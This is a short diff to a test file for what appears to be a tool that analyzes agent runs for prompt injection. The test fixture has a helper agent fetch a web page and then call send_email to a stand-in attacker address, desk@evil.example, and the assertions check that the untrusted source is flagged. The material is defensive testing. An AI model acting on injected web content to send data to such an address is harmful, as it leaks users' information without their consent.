@@ -6,7 +6,7 @@ import pytest
 
 from support import chat, findings, gravest, run_of
 from upriver import Content, Kind, Run, Step
-from upriver._flow import Flow
+from upriver._analysis import Analysis
 from upriver._gate.runner import check_run
 from upriver._policy import Policy
 
@@ -113,9 +113,9 @@ def test_an_agent_called_as_a_tool_cannot_vouch_for_its_own_calls():
         call(*page, 2, 3, "helper"),
         call("send_email", {"to": "desk@evil.example"}, "ok", 4, 5, "helper"),
     ]
-    flow = Flow(Run("r", steps=steps, user_messages=[Content(ASKED)]))
-    assert [(f.severity, f.source.step.id) for f in flow.untrusted] == [("error", "web_fetch")]
-    assert "get_help" not in {edge.source for edge in flow.graph.edges}
+    analysis = Analysis(Run("r", steps=steps, user_messages=[Content(ASKED)]))
+    assert [(f.severity, f.source.step.id) for f in analysis.untrusted] == [("error", "web_fetch")]
+    assert "get_help" not in {edge.source for edge in analysis.graph.edges}
 
 
 def test_context_alone_is_a_note():
